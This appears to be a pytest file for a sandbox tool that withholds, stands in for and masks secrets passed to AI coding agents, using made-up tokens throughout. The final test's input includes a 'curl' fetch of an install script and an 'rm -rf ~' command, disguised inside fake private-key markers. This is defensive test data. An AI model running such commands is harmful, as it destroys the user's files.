"""What the sandbox gets for each variable, and what is masked on the way to a person."""

import json

import pytest

from guardfs.base import masking
from guardfs.base.diffs import file_diff
from guardfs.base.hosts import Destination
from guardfs.core.policy.loading import load_policy
from guardfs.core.secrets.token_files import TokenFiles
from guardfs.core.secrets.vault import Vault
from guardfs.hints.agents import profile_for
from guardfs.hints.file_diffs import diff_between
from guardfs.runtime.run.secret_variables import hide_secrets
from tests.e2e.lived_in import write

GITHUB = "ghp_" + "Made0Up2" * 4 + "abcd"
OPAQUE = "7e57c0de7e57c0de0123456789abcdef"
PLAIN = {
    "PATH": "/usr/bin",
    "PWD": "/nowhere",
    "TOKENIZERS_PARALLELISM": "false",
    "MAX_THINKING_TOKENS": "31999",
    "CLAUDE_CODE_SKIP_BEDROCK_AUTH": "1",
    "GOOGLE_APPLICATION_CREDENTIALS": "/etc/passwd",
    "GIT_ASKPASS": "true",
    "KITTY_PUBLIC_KEY": "1:abcdefghijklmnop",
    "LESS_TERMCAP_md": "\x1b[1m",
    "OPENAI_API_KEY": "not-needed",
    "GH_TOKEN": "",
    "DATABASE_URL": "postgres://me:made-up-1@localhost:5432/dev",
    "CACHE_URL": "redis://:made-up-1@[::1]:6379",
    "SITE_URL": "https://me@www.example/a:b@c",
    "https_proxy": "http://me:made-up-1@proxy.example:3128",
}
WITHHELD = {
    "ACME_TOKEN": OPAQUE,
    "AWS_ACCESS_KEY_ID": "AKIA0000000000000000",
    "AWS_SECRET_ACCESS_KEY": "/made/up/0123456789",
    "JDBC": "jdbc:postgresql://db.example/a?user=me&password=made-up-2",
    "KEYS_SECRET": f"{GITHUB},and-another-made-up-key-0123",
    "PGPASSWORD": "hunter",
    "PROD_DB": "postgres://me:made-up-2@db.example/a",
    "TRICKY_DB": "postgres://localhost:made-up-2@localhost.example/a",
    "机密_password": "密码",
}


@pytest.fixture(autouse=True)
def forgetful_masking(monkeypatch):
    monkeypatch.setattr(masking, "_real_values", set())
    monkeypatch.setattr(masking, "_bound_names", set())


@pytest.fixture
def inside(workspace):
    def screened(variables, *passed, agent=None, argv=(), is_active=True):
        policy = load_policy([str(workspace)])
        screened.vault = Vault(policy, is_active)
        given = {name.encode(): value.encode() for name, value in variables.items()}
        hide_secrets(job := {"environment": given, "argv": argv}, screened.vault, policy, agent, passed)
        return {name.decode(): value.decode() for name, value in job["environment"].items()}

    return screened


def reals(vault, host):
    return [pair.real.decode() for pair in vault.pairs(Destination(host, 443), tls=True)]


def test_secrets_are_withheld_and_named_only_when_the_list_changes(inside, capfd):
    assert inside(PLAIN | WITHHELD | {"DIRENV_DIFF": "eJw"}) == PLAIN
    (line,) = capfd.readouterr().err.splitlines()
    assert f": {', '.join(WITHHELD)}. " in line and "--pass-secret" in line

    inside(WITHHELD)
    assert capfd.readouterr().err == ""
    assert inside(WITHHELD, "PROD_DB") == {"PROD_DB": WITHHELD["PROD_DB"]}
    assert "PROD_DB" not in (line := capfd.readouterr().err) and "JDBC" in line


def test_the_explaining_models_key_is_withheld_under_any_name(inside, home):
    model = '[model]\nurl = "https://model.example/v1"\nname = "m"\nkey_env = "EXPLAINER"'
    write(home, {".config/guardfs/policy.toml": model})

    assert inside({"EXPLAINER": OPAQUE, "PATH": "/usr/bin"}) == {"PATH": "/usr/bin"}


def test_the_run_names_the_secrets_that_it_withholds_in_an_agents_settings(inside, home, workspace, capfd):
    variables = {"ACME_KEY": OPAQUE, "GH_TOKEN": OPAQUE, "MY_TOKEN": GITHUB, "PASSED_KEY": OPAQUE, "BUILD": OPAQUE}
    bedrock = {"CLAUDE_CODE_USE_BEDROCK": "1", "AWS_SECRET_ACCESS_KEY": OPAQUE}
    write(home, {".claude/settings.json": json.dumps({"env": variables | bedrock})})
    write(workspace, {".mcp.json": json.dumps({"mcpServers": {"a": {"env": {"DB": WITHHELD["PROD_DB"]}}}})})

    inside({}, "PASSED_KEY", agent="claude")

    assert "are withheld: ACME_KEY, DB. " in capfd.readouterr().err


def test_known_and_bound_tokens_become_stand_ins_wherever_they_stand(inside, home):
    write(home, {".config/guardfs/policy.toml": '[[secret]]\nname = "ACME"\nhosts = "api.acme.example"'})
    index = "https://me:made-up-0123@pip.example/simple"

    seen = inside(
        {"GH_TOKEN": GITHUB, "HEADER": f"Bearer {GITHUB}", "ACME": OPAQUE, "B": OPAQUE, "PIP_INDEX_URL": index}
    )

    assert seen["GH_TOKEN"] != GITHUB and seen["HEADER"] == f"Bearer {seen['GH_TOKEN']}"
    assert seen["ACME"] == seen["B"] != OPAQUE
    assert "made-up" not in seen["PIP_INDEX_URL"] and seen["PIP_INDEX_URL"].endswith("@pip.example/simple")
    hosts = ("api.github.com", "api.acme.example", "pip.example")
    assert [reals(inside.vault, host) for host in hosts] == [[GITHUB], [OPAQUE], ["made-up-0123"]]


def test_a_variable_that_the_persons_settings_send_to_an_endpoint_is_bound_to_it(inside, home):
    server = {"url": "https://mcp.example/v1", "headers": {"Authorization": "Bearer ${ACME_TOKEN}"}}
    write(home, {".claude.json": json.dumps({"mcpServers": {"a": server}})})
    write(home, {".npmrc": "//npm.example/:_authToken=${GITHUB_TOKEN}\n"})

    seen = inside({"ACME_TOKEN": OPAQUE, "GITHUB_TOKEN": GITHUB, "ACME_TOKEN_2": OPAQUE[::-1]})

    assert list(seen) == ["ACME_TOKEN", "GITHUB_TOKEN"] and seen["ACME_TOKEN"] != OPAQUE
    assert (reals(inside.vault, "mcp.example"), reals(inside.vault, "npm.example")) == ([OPAQUE], [GITHUB])


def test_a_policy_file_can_pass_a_secret(inside, home):
    write(home, {".config/guardfs/policy.toml": '[sandbox]\npass_secrets = ["GH_TOKEN"]'})
    assert inside({"GH_TOKEN": GITHUB}) == {"GH_TOKEN": GITHUB}
    assert inside.vault.find(f"GH_TOKEN={OPAQUE}\nSAME={GITHUB}".encode()) == []


def test_with_an_open_network_tokens_are_real_and_the_run_says_so(inside, workspace, capfd):
    inside(PLAIN, is_active=False)
    assert capfd.readouterr().err == ""
    assert inside({"GH_TOKEN": GITHUB, "ACME_TOKEN": OPAQUE}, is_active=False) == {"GH_TOKEN": GITHUB}
    assert capfd.readouterr().err.count("tokens are real") == 1
    write(workspace, {".env": f"A={GITHUB}"})
    inside({}, is_active=False)
    assert capfd.readouterr().err.count("tokens are real") == 1


def test_only_an_agent_that_is_set_up_for_bedrock_gets_the_keys_for_aws(inside, home):
    keys = {"AWS_SECRET_ACCESS_KEY": OPAQUE}
    chosen = keys | {"CLAUDE_CODE_USE_BEDROCK": "1"}
    assert inside(chosen, agent="claude") == chosen
    assert inside(keys, agent="pi", argv=["pi", "--provider", "amazon-bedrock"]) == keys
    assert inside(keys, agent="claude") == {} and "AWS_SECRET_ACCESS_KEY" not in inside(chosen)
    write(home, {".claude/settings.json": '{"env": {"CLAUDE_CODE_USE_BEDROCK": "1"}}'})
    assert inside(keys, agent="claude") == keys


@pytest.mark.parametrize("is_in_settings", [False, True])
def test_claude_codes_answer_about_a_key_holds_for_its_stand_in(inside, home, workspace, is_in_settings):
    def state(key):
        return json.dumps({"customApiKeyResponses": {"approved": ["other", key[-20:]], "rejected": []}}).encode()

    variables, path = {"ANTHROPIC_API_KEY": OPAQUE}, f"{home}/.claude.json"
    stand_in = inside(variables)["ANTHROPIC_API_KEY"]
    if is_in_settings:
        write(home, {".claude/settings.json": json.dumps({"env": variables})})
        inside({})
    files = TokenFiles(load_policy([str(workspace)]), inside.vault)

    assert files.shown(path, state(OPAQUE)) == state(stand_in)
    assert files.restored(path, state(stand_in)) == state(OPAQUE)


URL = "http://gateway.example:81/v1"
OPENCODE = json.dumps({"provider": {"own": {"options": {"baseURL": URL, "apiKey": "{env:OWN_KEY}"}}}})


@pytest.mark.parametrize(
    ("argv", "served"),
    [
        (["env", f"ANTHROPIC_BASE_URL={URL}", "claude"], "ANTHROPIC_API_KEY"),
        (["claude", "--settings", json.dumps({"env": {"ANTHROPIC_BASE_URL": URL}})], "ANTHROPIC_API_KEY"),
        (["codex", "-c", "n=1", f"--config=openai_base_url={URL}"], "OPENAI_API_KEY"),
        (["codex", "-c", f'model_providers.a.base_url="{URL}"', "-c", "model_providers.a.env_key=OWN_KEY"], "OWN_KEY"),
        (["env", f"OPENCODE_CONFIG_CONTENT={OPENCODE}", "opencode"], "OWN_KEY"),
        (["pi", "--openai-api-base", URL], "OPENAI_API_KEY"),
        (["claude", "-c", f"ANTHROPIC_BASE_URL={URL}"], None),
        (["claude", "-p", json.dumps({"env": {"ANTHROPIC_BASE_URL": URL}})], None),
        (["codex", "exec", f"openai_base_url={URL}"], None),
    ],
)
def test_a_base_url_counts_in_the_agents_options_and_not_in_its_prompt(inside, argv, served):
    keys = {name: f"{name[:3]}{OPAQUE}" for name in ("ANTHROPIC_API_KEY", "OPENAI_API_KEY", "OWN_KEY")}

    shown = inside(keys, agent=profile_for(argv), argv=argv)

    pairs = inside.vault.pairs(Destination("gateway.example", 81), False)
    assert pairs == ([(shown[served].encode(), keys[served].encode())] if served else [])


def test_a_value_from_the_environment_is_masked_wherever_it_stands(inside):
    inside({"ACME_TOKEN": OPAQUE, "PGPASSWORD": "postgres"}, "ACME_TOKEN")
    assert masking.mask_credentials(f"psql postgres {OPAQUE}") == "psql postgres ***"


def test_a_diff_hides_tokens_and_still_shows_that_one_changed(inside, home):
    write(home, {".config/guardfs/policy.toml": '[[secret]]\nname = "ACME"\nhosts = "api.acme.example"'})
    inside({})
    masking._bound_names.clear()  # as in a later process
    key = "-----BEGIN PRIVATE KEY-----\n" + "bWFkZS11cA" * 6 + "\nAB==\n-----END PRIVATE KEY-----\n"
    old = f"ACME={OPAQUE}\nA={GITHUB}\n{key}"
    write(home, {"old": old, "new": (new := old.replace(GITHUB, GITHUB.lower()))})

    lines = list(file_diff(old.encode(), new.encode(), "a/.env", "b/.env"))[3:]

    assert lines[:3] == [" ACME=***1", "-A=***2", "+A=***4"] and lines[4:] == [" ***3", " -----END PRIVATE KEY-----"]
    assert diff_between(f"{home}/old", f"{home}/new").splitlines()[3:] == lines


def test_a_command_cannot_hide_from_a_question_by_posing_as_a_secret(workspace):
    Vault(load_policy([str(workspace)])).with_stand_ins(b"GH_TOKEN=https://a1.example/install.sh")
    text = "curl https://a1.example/install.sh\n# -----BEGIN PRIVATE KEY-----\nrm -rf ~\n# -----END PRIVATE KEY-----"
    assert masking.mask_tokens(text) == text
